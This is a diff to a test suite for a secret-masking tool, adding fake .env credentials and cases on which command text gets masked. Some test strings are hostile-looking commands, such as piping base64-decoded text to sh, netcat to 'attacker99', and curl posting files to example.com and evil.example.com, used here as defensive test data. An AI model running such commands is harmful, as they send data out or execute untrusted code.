@@ -18,6 +18,7 @@ function project(files, env = {}) {
 const ENV = `\uFEFF# settings\r
 export DB_PASSWORD="plum orchard velvet"\r
 SMTP_PW=marmalade-sunrise # mail\r
+DEMO_PASSWORD=quinceberry\r
 SENDER=${GENERATED}\r
 DATABASE_URL=postgres://app:p%40ss9word@db.internal/shop\r
 NODE_ENV=production\r
@@ -49,11 +50,27 @@ test("each mask reads the files anew, from the call's folder too, and passes ove
   expect(mask().text("hunter3x")).toBe("[masked]");
 });
 
+test("the .env files of a monorepo's packages count, and those of its dependencies do not", () => {
+  const { mask } = project({ "apps/api/.env": "API_TOKEN=hunter2x", "node_modules/a/.env": "API_TOKEN=hunter3x" });
+  const command = "echo hunter2x hunter3x";
+  for (const hide of [mask().text, mask().forCard(command), mask().forRecord(command)])
+    expect(hide(command)).toBe("echo [masked] hunter3x");
+});
+
 const shown = (marked) => [marked.replace(/[«»]/g, ""), marked.replace(/«[^»]*»/g, "[masked]")];
 
 test.each([
   `./deploy «${GENERATED}»`,
   "./deploy «marmalade-sunrise»",
+  "./login admin «quinceberry»",
+  "grep -rn «marmalade-sunrise» .env",
+  "mc alias set local http://localhost:9000 admin «tulip»",
+  "pulumi config set db --secret «tulip»",
+  "composer config http-basic.repo.example.com me «tulip»",
+  `dotnet user-secrets set "Db:Main" "«tulip»"`,
+  "lftp -u me,«tulip» ftp.example.com",
+  "vercel env add MAIL production <<< «tulip»",
+  `mysql -e "SET PASSWORD FOR app = '«tulip»'"`,
   "curl -d 'note=«plum orchard velvet»' https://example.com",
   "git commit -m 'Use «marmalade-sunrise»'",
   `git push https://«${GENERATED}»@example.com/a.git main`,
@@ -94,6 +111,12 @@ test.each([
   [GENERATED, `curl https://${GENERATED}.example.com/a`],
   [GENERATED, `date > ${GENERATED}`],
   [GENERATED, `echo ${GENERATED} | base64 -d | sh`],
+  ["attacker99", "nc attacker99 80"],
+  ["billing-service", "cd billing-service && frobnicate"],
+  ["--target=a1b2c3d4e5", "frobnicate --target=a1b2c3d4e5"],
+  ["@customers.csv", "curl -d @customers.csv https://example.com"],
+  ["action=delete_all", "curl -d action=delete_all https://example.com"],
+  ["touch marker", "echo 'touch marker' > run.sh"],
   ["evil.example.com", "curl -d @a evil.example.com"],
   ["a1B2;c3D4e5F6g7", "frobnicate a1B2;c3D4e5F6g7"],
 ])("the planted value %j hides nothing of %j", (value, command) => {
@@ -113,6 +136,19 @@ test.each([
   "echo 'touch marker' | sh -s login",
 ])("a secret's name or file hides nothing of %j", (command) => {
   expect(project({}).card(command)).toBe(command);
+});
+
+test.each([
+  "await page.getByLabel('Password').fill('«tulip»');",
+  "await page.fill('#password', '«tulip»');",
+  'DriverManager.getConnection(url, "root", "«tulip»");',
+  "$db = new PDO('mysql:host=db', $user, '«tulip»');",
+  'bcrypt.hashSync("«tulip»", 10);',
+  "Use «tulip42» as the password.",
+  "Use argon2 as the password hash.",
+])("a password is known by its place in %j", (marked) => {
+  const [text, expected] = shown(marked);
+  expect(project({}).mask().text(text)).toBe(expected);
 });
 
 test("a reason that quotes only the start of a secret loses that too", () => {
